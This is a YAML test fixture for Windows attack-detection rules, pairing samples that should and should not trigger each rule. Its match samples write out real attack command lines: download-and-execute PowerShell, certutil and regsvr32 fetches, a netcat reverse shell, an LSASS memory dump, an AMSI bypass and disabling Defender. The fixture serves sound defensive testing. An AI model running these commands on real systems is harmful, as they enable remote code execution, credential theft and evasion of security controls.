Office program started a shell:
  match:
    - - {parent: WINWORD.EXE, process: 'cmd.exe /c hostname'}
  miss:
    - - {parent: WINWORD.EXE, process: 'splwow64.exe 8192'}
Mail or document program started a script host:
  match:
    - - {parent: OUTLOOK.EXE, process: 'wscript.exe a.vbs'}
  miss:
    - - {parent: OUTLOOK.EXE, process: 'WINWORD.EXE a.docx'}
Web or database server started a shell:
  match:
    - - {parent: w3wp.exe, process: 'cmd.exe /c whoami'}
  miss:
    - - {parent: w3wp.exe, process: 'csc.exe /noconfig'}
'Web shell: a server ran an intruder''s command':
  match:
    - - {parent: w3wp.exe, process: 'cmd.exe /c whoami'}
  miss:
    - - {parent: w3wp.exe, process: 'cmd.exe /c convert.bat'}
Script host started a shell:
  match:
    - - {parent: mshta.exe, process: 'powershell.exe Get-Date'}
  miss:
    - - {parent: explorer.exe, process: 'powershell.exe Get-Date'}
Encoded PowerShell command:
  match:
    - - {process: 'powershell.exe -nop -enc ZQBjAGgAbwA='}
  miss:
    - - {process: 'powershell.exe -ExecutionPolicy RemoteSigned -File a.ps1'}
PowerShell downloads code and runs it:
  match:
    - - {process: 'powershell.exe "IEX (New-Object Net.WebClient).DownloadString(''https://example.com/a'')"'}
  miss:
    - - {process: 'powershell.exe "(New-Object Net.WebClient).DownloadString(''https://example.com/iexplore'')"'}
File downloaded by a command:
  match:
    - - {process: 'certutil.exe -urlcache -split -f https://example.com/a a'}
  miss:
    - - {process: 'certutil.exe -hashfile a SHA256'}
Hidden or obfuscated command line:
  match:
    - - {process: 'powershell.exe -nop -w hidden -c Get-Date'}
  miss:
    - - {process: 'powershell.exe -nop -c Get-Date'}
File decoded with certutil:
  match:
    - - {process: 'certutil.exe -decode a.txt a.exe'}
  miss:
    - - {process: 'certutil.exe -dump a.cer'}
Signed Windows program runs remote or inline script:
  match:
    - - {process: 'regsvr32.exe /s /n /u /i:https://example.com/a.sct scrobj.dll'}
  miss:
    - - {process: 'regsvr32.exe /s "C:\Program Files\a.dll"'}
Rundll32 used to start another program:
  match:
    - - {process: 'rundll32.exe zipfldr.dll,RouteTheCall calc.exe'}
  miss:
    - - {process: 'rundll32.exe shell32.dll,Control_RunDLL desk.cpl'}
Library or script run from a temporary or public folder:
  match:
    - - {process: 'wscript.exe C:\Users\ann\AppData\Local\Temp\a.js'}
  miss:
    - - {process: 'wscript.exe "C:\Program Files\Example\a.js"'}
Trusted program used to get round application control:
  match:
    - - {process: 'mavinject.exe 4120 /INJECTRUNNING C:\a.dll'}
  miss:
    - - {process: 'msiexec.exe /i C:\a.msi'}
Program run from a temporary or download folder:
  match:
    - - {process: 'C:\Users\ann\Downloads\setup.exe'}
  miss:
    - - {process: 'C:\Templates\setup.exe'}
Program run from a public or hidden folder:
  match:
    - - {process: 'C:\Users\Public\a.exe'}
  miss:
    - - {process: 'C:\Users\Publisher\a.exe'}
Program disguised as a document:
  match:
    - - {process: 'C:\Users\ann\invoice.pdf.exe'}
  miss:
    - - {process: 'C:\Users\ann\pdf.exe'}
Windows program's name used in the wrong folder:
  match:
    - - {process: 'C:\Users\ann\svchost.exe'}
  miss:
    - - {process: 'C:\Windows\System32\svchost.exe -k netsvcs'}
Renamed copy of a Windows tool:
  match:
    - - {log: Sysmon, id: 1, data: ['Image=C:\Tools\a.exe', 'OriginalFileName=Cmd.Exe']}
  miss:
    - - {log: Sysmon, id: 1, data: ['Image=C:\Windows\System32\cmd.exe', 'OriginalFileName=Cmd.Exe']}
Script host or proxy program on the network:
  match:
    - - {log: Sysmon, id: 3, data: ['Image=C:\Windows\System32\regsvr32.exe', 'Initiated=true', 'DestinationIp=203.0.113.9']}
  miss:
    - - {log: Sysmon, id: 3, data: ['Image=C:\Windows\System32\svchost.exe', 'Initiated=true', 'DestinationIp=203.0.113.9']}
Shell tied to a network connection:
  match:
    - - {process: 'nc.exe 203.0.113.9 4444 -e cmd.exe'}
  miss:
    - - {process: 'nc.exe -z 203.0.113.9 443'}
BITS job fetches a program or a script:
  match:
    - - {log: BITS, id: 59, data: ['name=a', 'url=https://example.com/a.ps1']}
  miss:
    - - {log: BITS, id: 59, data: ['name=a', 'url=https://example.com/a.cab']}
PowerShell attack tool:
  match:
    - - {log: PowerShell, id: 4104, data: ['ScriptBlockText=Invoke-Kerberoast -OutputFormat Hashcat']}
  miss:
    - - {log: PowerShell, id: 4104, data: ['ScriptBlockText=Invoke-Pester -Output Detailed']}
PowerShell attack tool in the pipeline log:
  match:
    - - {log: PowerShell, id: 4103, data: ['Payload=CommandInvocation(Invoke-Mimikatz): "Invoke-Mimikatz"']}
    - - {log: PowerShellClassic, id: 800, data: ['=Get-GPPPassword', '=UserId=ann']}
  miss:
    - - {log: PowerShell, id: 4103, data: ['Payload=CommandInvocation(Get-Date): "Get-Date"']}
Dangerous command in PowerShell's pipeline log:
  match:
    - - {log: PowerShellClassic, id: 400, data: ['=Available', '=None', '=HostApplication=powershell.exe -enc ZQBjAGgAbwA=']}
  miss:
    - - {log: PowerShellClassic, id: 400, data: ['=Available', '=None', '=HostApplication=powershell.exe -File a.ps1']}
PowerShell script reads credentials:
  match:
    - - {log: PowerShell, id: 4104, data: ['ScriptBlockText=rundll32 comsvcs.dll, MiniDump (Get-Process lsass).Id out.bin full']}
  miss:
    - - {log: PowerShell, id: 4104, data: ['ScriptBlockText=Get-Process lsass']}
PowerShell script downloads something:
  match:
    - - {log: PowerShell, id: 4104, data: ['ScriptBlockText=(New-Object Net.WebClient).DownloadString($u)']}
  miss:
    - - {log: PowerShell, id: 4104, data: ['ScriptBlockText=Test-NetConnection example.com']}
PowerShell script runs downloaded or decoded text:
  match:
    - - {log: PowerShell, id: 4104, data: ['ScriptBlockText=IEX (New-Object Net.WebClient).DownloadString(''https://example.com/a'')']}
  miss:
    - - {log: PowerShell, id: 4104, data: ['ScriptBlockText=[Convert]::FromBase64String($certificate)']}
PowerShell script handles encoded text:
  match:
    - - {log: PowerShell, id: 4104, data: ['ScriptBlockText=[Convert]::FromBase64String($text)']}
  miss:
    - - {log: PowerShell, id: 4104, data: ['ScriptBlockText=[Convert]::ToInt32($text)']}
PowerShell script injects code into memory:
  match:
    - - {log: PowerShell, id: 4104, data: ['ScriptBlockText=$p = $k::VirtualAlloc(0, 1, 0x3000, 0x40); $k::CreateThread(0, 0, $p, 0, 0, 0)']}
  miss:
    - - {log: PowerShell, id: 4104, data: ['ScriptBlockText=$k::VirtualQuery($p)']}
PowerShell script turns off malware scanning (AMSI):
  match:
    - - {log: PowerShell, id: 4104, data: ['ScriptBlockText=$type.GetField(''amsiInitFailed'')']}
  miss:
    - - {log: PowerShell, id: 4104, data: ['ScriptBlockText=Get-MpComputerStatus']}
PowerShell script weakens defences or destroys logs:
  match:
    - - {log: PowerShell, id: 4104, data: ['ScriptBlockText=Set-MpPreference -DisableRealtimeMonitoring $true']}
  miss:
    - - {log: PowerShell, id: 4104, data: ['ScriptBlockText=Get-MpPreference']}
PowerShell script sets up persistence:
  match:
    - - {log: PowerShell, id: 4104, data: ['ScriptBlockText=Set-WmiInstance -Class CommandLineEventConsumer -Arguments $a']}
  miss:
    - - {log: PowerShell, id: 4104, data: ['ScriptBlockText=Get-WmiObject Win32_Service']}
PowerShell marked a script as suspicious:
  match:
    - - {log: PowerShell, id: 4104, data: ['Level=3', 'ScriptBlockText=Add-Type $source']}
  miss:
    - - {log: PowerShell, id: 4104, data: ['Level=5', 'ScriptBlockText=Get-Date']}
PowerShell's engine loaded by another program:
  match:
    - - {log: Sysmon, id: 7, data: ['Image=C:\Windows\System32\notepad.exe', 'ImageLoaded=C:\Windows\assembly\System.Management.Automation.ni.dll']}
  miss:
    - - {log: Sysmon, id: 7, data: ['Image=C:\Windows\System32\wsmprovhost.exe', 'ImageLoaded=C:\Windows\assembly\System.Management.Automation.ni.dll']}
Domain reconnaissance command:
  match:
    - - {process: 'net.exe group "Domain Admins" /domain'}
  miss:
    - - {process: 'net.exe time /domain'}
Many discovery commands in a short time:
  match:
    - - {process: whoami.exe}
      - {process: systeminfo.exe}
      - {process: ipconfig.exe}
      - {process: 'net.exe user'}
      - {process: tasklist.exe}
      - {process: quser.exe}
  miss:
    - - {times: 9, process: 'ipconfig.exe /all'}
A system or IIS account asked who it is:
  match:
    - - {log: Sysmon, id: 1, data: ['Image=C:\whoami.exe', 'User=NT AUTHORITY\SYSTEM']}
    - - {log: Sysmon, id: 1, data: ['Image=C:\whoami.exe', 'User=IIS APPPOOL\shop']}
  miss:
    - - {log: Sysmon, id: 1, data: ['Image=C:\whoami.exe', 'User=CORP\bob', 'CommandLine=whoami /all']}
    - - {log: Sysmon, id: 1, data: ['Image=C:\whoami.exe', 'User=CORP\systems.ann']}
An account listed its own privileges:
  match:
    - - {process: 'whoami.exe /priv'}
  miss:
    - - {process: 'whoami.exe /upn'}
Domain administrators listed over the network:
  match:
    - - {log: Security, id: 4661, data: ['SubjectUserName=ann', 'ObjectType=SAM_GROUP', 'ObjectName=S-1-5-21-1-2-3-512']}
  miss:
    - - {log: Security, id: 4661, data: ['SubjectUserName=ann', 'ObjectType=SAM_GROUP', 'ObjectName=S-1-5-21-1-2-3-513']}
Data packed with a password or copied to the cloud:
  match:
    - - {process: 'rar.exe a -hpexample out.rar C:\Finance'}
  miss:
    - - {process: 'rar.exe x out.rar'}
Office program wrote a program or a script:
  match:
    - - {log: Sysmon, id: 11, data: ['Image=C:\Program Files\Office\WINWORD.EXE', 'TargetFilename=C:\Users\ann\a.exe']}
  miss:
    - - {log: Sysmon, id: 11, data: ['Image=C:\Program Files\Office\WINWORD.EXE', 'TargetFilename=C:\Users\ann\a.docx']}
Host program started with nothing to run:
  match:
    - - {process: 'C:\Windows\System32\rundll32.exe'}
  miss:
    - - {parent: MsMpEng.exe, process: 'C:\Windows\System32\svchost.exe'}
    - - {process: 'C:\Windows\System32\rundll32.exe printui.dll,PrintUIEntry'}
Accounts, shares or defences listed:
  match:
    - - {process: 'net.exe view /all'}
  miss:
    - - {process: 'net.exe start Spooler'}
PowerShell script explores the domain:
  match:
    - - {log: PowerShell, id: 4104, data: ['ScriptBlockText=([adsisearcher]''(admincount=1)'').FindAll()']}
  miss:
    - - {log: PowerShell, id: 4104, data: ['ScriptBlockText=([adsisearcher]''(cn=ann)'').FindOne()']}
